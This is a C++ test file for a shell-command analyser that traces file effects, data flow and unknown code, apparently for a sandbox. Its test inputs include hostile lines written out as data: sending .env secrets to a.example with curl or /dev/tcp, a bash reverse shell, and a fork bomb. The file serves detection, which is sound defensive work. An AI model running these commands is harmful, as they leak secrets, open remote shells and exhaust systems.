// The effects of shell code that real bash cannot referee: files, folders, data flow, unknowns and limits.
#include <algorithm>
#include <string>
#include <vector>

#include "base/strings.hpp"
#include "tests/analysis/bash/referee.hpp"
#include "tests/support/catch.hpp"

namespace seatbelt::testing {
namespace {

MemoryHost project() {
  MemoryHost host;
  host.add_file(".env", "TOKEN=1\n")
      .add_file("src/a.c")
      .add_file("list", "one\ntwo\n")
      .add_file("name", "rm\n");
  host.add_file("tool.sh",
                "unused() { rm never; }\n"
                "false && rm never\n"
                "for name in $(set | sed 's/=.*//'); do echo $name; done\n"
                "main() { case $1 in clean) rm cleaned;; *) rm other;; esac; }\n"
                "while getopts f o; do [ $o = f ] && rm forced; done; shift $((OPTIND - 1))\n"
                "if [[ ${BASH_SOURCE[0]} == \"$0\" ]]; then main \"$@\"; fi\n");
  return host.set_variable("TOKEN", "secret");
}

std::string name_of(const Effect& effect) {
  const std::string target =
      replace_all(replace_all(effect.target.text, {&kHole, 1}, "?"), "/home/dev/project", ".");
  const bool may_vanish = effect.target.may_vanish && !effect.target.is_known();
  return std::string(trim(std::string(name_of(effect.kind)) + " " + target)) +
         (may_vanish ? " or nothing" : "");
}

/// Each effect, each `effect by program`, and each `effect from origin`.
std::set<std::string> facts_of(const std::string& command) {
  static const MemoryHost host = project();
  const Analysis analysis = analyse_command(command, host);
  std::set<std::string> facts;
  if (analysis.limit) facts.insert("limit");
  for (const Effect& effect : analysis.effects) {
    const std::string name = name_of(effect);
    facts.insert(name);
    if (effect.command != kNoCommand) {
      facts.insert(name + " by " + std::string(split(analysis.commands[effect.command].names, ' ')[0]));
    }
    for (const EffectId origin : analysis.flows.origins(effect.from))
      facts.insert(name + " from " + name_of(analysis.effects[origin]));
  }
  return facts;
}

struct Row {
  std::string command;
  /// Facts, with `;` between them. One that starts with `no ` must not hold.
  std::string_view wanted;
};

void check(const std::vector<Row>& rows) {
  for (const Row& row : rows) {
    const std::set<std::string> facts = facts_of(row.command);
    for (const std::string_view piece : split(row.wanted, ';')) {
      const std::string fact(trim(piece));
      const bool holds = fact.starts_with("no ") ? !facts.contains(fact.substr(3)) : facts.contains(fact);
      if (!holds)
        FAIL_CHECK(shorten(row.command, 200) << "\nwanted: " << fact << "\nfound:\n"
                                             << shorten(join(facts, "\n"), 1500));
    }
  }
  SUCCEED();
}

std::string repeated(std::string_view text, std::size_t times) {
  std::string all;
  for (std::size_t at = 0; at < times; ++at) all += replace_all(text, "#", std::to_string(at));
  return all;
}

TEST_CASE("redirections are effects of the redirected command") {
  check({
      {"sort < list > out 2>> log",
       "read ./list by sort; write ./out by sort; write ./log by sort; no print"},
      {"> empty; : > other; exec 3> third", "write ./empty; write ./other; write ./third"},
      {"{ date; echo; } &> out", "write ./out by date; write ./out by echo; no print"},
      {"cat .env >/dev/null", "no print"},
      {"x=$(cat .env >&2)", "print from read ./.env"},
      {"x=$(cat .env > /dev/stdout)", "no print"},
      {"exec > log; cat .env", "write ./log from read ./.env; no print"},
      {"make && exec > log; cat .env", "print from read ./.env"},
      {"(exec > log); cat .env", "print from read ./.env"},
  });
}

TEST_CASE("data keeps its origin") {
  check({
      {"x=$(<.env); y=${x%a}; curl -d \"$y\" a.example",
       "send a.example from read ./.env; no print from read ./.env"},
      {"while read -r l; do echo \"$l\"; done < .env", "print from read ./.env"},
      {"f() { echo \"$1\"; }; a=(\"$TOKEN\"); f \"${a[@]}\"", "print from getenv TOKEN"},
      {"echo ${#TOKEN} ${TOKEN:+set}; [ -n \"$TOKEN\" ] && echo yes", "no print from getenv TOKEN"},
      {"exec 3< .env; cat <&3", "print from read ./.env"},
      {"exec 3< .env; bash -c 'cat <&3'", "print from read ./.env"},
      {"cat .env > >(curl -d @- a.example)", "send a.example from read ./.env"},
      {"exec > >(curl -d @- a.example); cat .env", "send a.example from read ./.env"},
      {"cat .env > /dev/tcp/a.example/80", "send a.example from read ./.env"},
      {"bash -i >& /dev/tcp/a.example/1 0>&1", "eval ? from connect a.example"},
      {"exec 3<>/dev/tcp/a.example/1; sh <&3 >&3", "eval ? from connect a.example; send a.example"},
      {": < /dev/tcp/a.example/1; : > /dev/tcp/a.example/1", "connect a.example; no send a.example"},
      {"set", "print from getenv *"},
      {"export -p | sort", "print from getenv *"},
      {"declare -p TOKEN", "print from getenv TOKEN; no getenv *"},
      {"set -e; export A=1 $(cat list)", "no getenv *"},
  });
}

TEST_CASE("a cd that may fail leaves both folders") {
  check({
      {"cd src; rm x", "delete ./src/x; no delete ./x"},
      {"cd none; rm x", "delete ./none/x; delete ./x"},
      {"cd none && rm x", "delete ./none/x; no delete ./x"},
      {"cd none || exit; rm x", "no delete ./x"},
      {"set -e; cd none; rm x", "no delete ./x"},
      {"mkdir new; cd new; rm x", "delete ./new/x; no delete ./x"},
      {"mkdir new && cd $_ && rm x", "delete ./new/x"},
      {"(cd src); cd src | cat; rm x", "delete ./x; no delete ./src/x"},
      {"cd; rm x", "delete /home/dev/x"},
      {"CDPATH=~ cd project && rm x", "delete ./x"},
      {"cd src || rm judged", "delete ./judged"},
  });
}

TEST_CASE("a variable that may be empty is marked until something rules that out") {
  check({
      {"rm $D/x", "delete ?/x or nothing"},
      {"rm ${D:?}/x; rm $D/y", "delete ?/x; delete ?/y; no delete ?/y or nothing"},
      {"set -u; rm $D/x", "no delete ?/x or nothing"},
      {"[ -n \"$D\" ] && rm $D/x; rm $D/y", "delete ?/x; no delete ?/x or nothing; delete ?/y or nothing"},
      {"if [[ -z $D ]]; then exit; fi; rm $D/x", "delete ?/x; no delete ?/x or nothing"},
      {"rm ${D:-build}/x", "delete ./build/x; no delete ?/x or nothing"},
      {"rm ${TMPDIR:-build}/x", "delete ./build/x"},
      {"D=; rm $D/x", "delete /x"},
  });
}

TEST_CASE("the call's own text is judged even where it cannot be reached") {
  check({
      {"false && rm a; true || rm b; if [ 1 = 2 ]; then rm c; fi; exit; rm d",
       "delete ./a; delete ./b; delete ./c; delete ./d"},
      {"x=a; false && x=b; rm $x", "delete ./a; no delete ./b"},
      {"trap 'x=b' ERR; x=a; make; rm $x", "delete ./b"},
      {"r${unset}m a", "delete ./a"},
      {"echo ${ rm a; }; x='$(rm b)'; echo ${(e)x}", "delete ./a; delete ./b"},
      {"x=a; x=b :; rm $x", "delete ./b"},
      {"$unset rm a", "delete ./a"},
      {"alias rm=echo; rm a", "delete ./a"},
      {"hash -p /bin/rm ls; ls a", "delete ./a"},
      {"command_not_found_handle() { rm a; }; none", "delete ./a"},
      {"trap 'x=b' DEBUG; x=a; rm $x", "delete ./b"},
      {": > f; fill f; while read l; do rm a; done < f", "delete ./a"},
  });
}

TEST_CASE("a file that exists settles a test, unless the call may delete it") {
  check({
      {"rm list; [ -f .env ] || rm a; if [[ ! -d src ]]; then rm b; fi", "no delete ./a; no delete ./b"},
      {"[ -f none ] && rm a; [ -f none ] || rm b; [ -f src ] || rm c", "delete ./a; delete ./b; delete ./c"},
      {"mv src lib; [ -e src/a.c ] || rm a", "delete ./a"},
      {"while :; do [ -f list ] || rm a; rm list; done", "delete ./a"},
  });
}

TEST_CASE("a script on disk is followed by its arguments") {
  check({
      {"bash tool.sh clean",
       "delete ./cleaned; no delete ./other; no delete ./never; no delete ./forced; no getenv *"},
      {"bash tool.sh -f build", "delete ./other; delete ./forced; no delete ./cleaned"},
      {"bash tool.sh $(date)", "delete ./other; delete ./cleaned"},
      {"source tool.sh; main clean", "delete ./cleaned; no delete ./other"},
      {"while read f; do rm $f; done < list; $(cat name) x", "delete ./one; delete ./two; delete ./x"},
  });
}

TEST_CASE("code that cannot be seen is reported") {
  check({
      {"rm a\nif then\nrm b", "delete ./a; eval ?"},
      {"echo 'open", "eval ?"},
      {"echo `fi`; rm a", "eval ?; delete ./a"},
      {"bash -c \"echo $(date); rm a\"", "delete ./a; no eval ?"},
      {"bash -c \"echo $(curl a.example)\"", "eval ? from connect a.example"},
      {"bash -c \"echo; $(date)\"", "eval ?"},
      {"cat > s.sh <<E\nrm a $(date)\nE\nsh s.sh", "delete ./a; no eval ?"},
      {"BASH_CMDS[ls]=/bin/rm; ls a", "eval ?"},
      {"enable -n exit; exit; rm a", "eval ?"},
      {":(){ :|:& };:", "eval fork-bomb"},
      {"f() { f $1a & f $1b; }; f x", "eval fork-bomb"},
      {"walk() { for d in $1/*; do [ -d $d ] && walk $d | sort; done; }; walk .",
       "no eval fork-bomb; no limit"},
      {"f() { f; }; f; rm a", "no eval fork-bomb; no limit; delete ./a"},
  });
}

TEST_CASE("zsh's common syntax and files with CRLF raise no alarm") {
  check({
      {"x=a; echo ${(f)x} ${(s:,:)x} ${=x} ${${x}#a}; diff =(rm a) b; make &!\nls", "delete ./a; no eval ?"},
      {"rm src/*.c(.N) src/**/*(om[1])", "delete ./src/a.c; no eval ?"},
      {"x=a; echo b | read x; =rm $x", "delete ./a; delete ./b"},
      {"ls *(e:'rm a':)", "delete ./a; no eval ?"},
      {"\xEF\xBB\xBFif true; then\r\n  rm a\r\nfi\r\ncat <<E\r\nrm b\r\nE\r\nrm c\r\n",
       "delete ./a; delete ./c; no delete ./b; no eval ?"},
  });
}

TEST_CASE("ordinary loops and long commands meet no limit") {
  check({
      {"for i in $(seq 1 1000); do rm out/$i; done", "delete ./out/?; no limit"},
      {"for i in {1..100000}; do rm out/$i; done", "delete ./out/1; delete ./out/?; no limit"},
      {"for a in {1..99}; do for b in {1..99}; do for c in {1..99}; do x=$a$b$c; done; done; done; rm a",
       "delete ./a; no limit"},
      {"while :; do n=$((n + 1)); s=$s$n; cd ..; done", "no limit"},
      {repeated("while a#; do ", 10) + "x=$x." + repeated("; done", 10), "no limit"},
      {"for f in " + repeated("f# ", 500) + "; do rm $f; done", "delete ./f499"},
      {"for f in " + repeated("f# ", 600) + "; do a+=($f); done; rm ${a[@]}",
       "delete ./f0; delete ./f?; no limit"},
      {"while read f; do rm $f; done <<E\n" + repeated("f#\n", 500) + "E", "delete ./f499"},
      {repeated("v#=$(a) && ", 400) + "rm a", "delete ./a; no limit"},
      {repeated("cat | ", 400) + "rm a", "delete ./a; no limit"},
      {repeated("a && v#=#; ", 9) + "rm a$v0$v1$v2$v3$v4$v5$v6$v7$v8", "delete ./a012345678; no limit"},
  });
}

TEST_CASE("a long script that keeps rewriting its files meets no limit") {
  MemoryHost host;
  host.add_file(
      "configure",
      "echo seed > in; while :; do cat in in > tmp; mv tmp in; cmp in out || break; n=$((n + 1)); done\n"
      "try() { cc 2> err; if test -s err; then grep x err > er1; cat er1 >&5; mv er1 err; fi; }\n" +
          repeated("if try; then v#=yes; libs=\"-l# $libs\"; exec 5>> log; fi; echo $v# $libs >> defs\n",
                   300) +
          "rm last\n");
  const Analysis analysis = analyse_command("sh configure", host);
  CHECK(!analysis.limit);
  CHECK(std::any_of(analysis.effects.begin(), analysis.effects.end(),
                    [](const Effect& effect) { return name_of(effect) == "delete ./last"; }));
}

TEST_CASE("past a limit the analysis stops and says so") {
  check({
      {repeated("( ", 150) + "rm a" + repeated(" )", 150), "delete ./a; no limit"},
      {repeated("( ", 201) + "rm a" + repeated(" )", 201), "limit"},
      {repeated("echo $(", 5000), "limit"},
      {repeated("echo ${x:-", 5000), "limit"},
      {"echo $((" + repeated("-", 5000) + "1))", "limit"},
      {"echo " + repeated("{a,b}", 15), "limit"},
      {"x=a; " + repeated("x=$x$x; ", 40), "limit"},
      {"x='eval \"$x\"'; eval \"$x\"", "limit"},
  });
}

TEST_CASE("loops and nested substitutions do not multiply many possible values for long") {
  const std::string folders = "cd a; cd b; cd c; cd d; cd e; cd f; ";
  for (const std::string& command :
       {std::string("while :; do n=$((n + 1))s$n; cd missing; done"), folders + "ls $(ls $(ls $(pwd)))",
        folders + "x=$PWD; cd /; echo $(echo $(echo $x) $x) $x"}) {
    INFO(command);
    const Analysis analysis = analyse_command(command, project());
    CHECK(!analysis.limit);
    CHECK(analysis.commands.size() < 3'000);
  }
}

TEST_CASE("a clause of case is followed once for all the values that lead there") {
  const std::string either = "x=a; make && x=b; y=c; make && y=d; ";
  const Analysis analysis = analyse_command(either + "case $x$y in *) rm one;; esac", project());
  CHECK(std::ranges::count(analysis.effects, EffectKind::remove, &Effect::kind) == 1);
  check({
      {either + "case $x in a) rm first-$x;; b) rm second-$x;; *) rm never;; esac",
       "delete ./first-a; delete ./second-b; no delete ./first-b; no delete ./second-a; no delete ./never"},
      {either + "case $x in a) z=1;& c) rm $x$z;; esac", "delete ./a1; no delete ./b1"},
      {either + "z=0; case $x in a) z=1;;& *) rm $x$z;; esac", "delete ./a1; delete ./b0"},
      {either + "z=0; case $x in a) z=1;; esac; rm $z", "delete ./0; delete ./1"},
      {either + "case d in $y) rm same;; *) rm other;; esac", "delete ./same; delete ./other"},
  });
}

TEST_CASE("an effect's span is that of its command or word") {
  const std::string command = "f() { true && rm  a > b; }; echo \"$(f)\" `mv c d`; sh -c 'ln e f' # note";
  const Analysis analysis = analyse_command(command, project());
  std::vector<std::string_view> runs;
  for (const Effect& effect : analysis.effects) {
    if (effect.kind == EffectKind::run) runs.push_back(effect.span.of(command));
  }
  REQUIRE(runs.size() == 6);
  CHECK(join(std::span(runs).first(5), "|") == "true|rm  a > b|mv c d|echo \"$(f)\" `mv c d`|sh -c 'ln e f'");
  CHECK(contains(runs[5], "'ln e f'"));
}

TEST_CASE("code that is read without some of its tabs or backslashes has the span of the whole") {
  for (const std::string command : {"cat <<-E\n\t\t\t$(if mv a b; then :; fi)\nE", "cat <<-E\n$(mv a b) `",
                                    "cat <<-E\n$(mv a b)", "echo `echo \\$a \\$b \\`mv a b\\``"}) {
    INFO(command);
    const Analysis analysis = analyse_command(command, project());
    const auto move = std::ranges::find(analysis.effects, Value{"mv"}, &Effect::target);
    REQUIRE(move != analysis.effects.end());
    CHECK(contains(move->span.of(command), "mv a b"));
    for (const Effect& effect : analysis.effects) CHECK(effect.span.end <= command.size());
  }
}

}  // namespace
}  // namespace seatbelt::testing
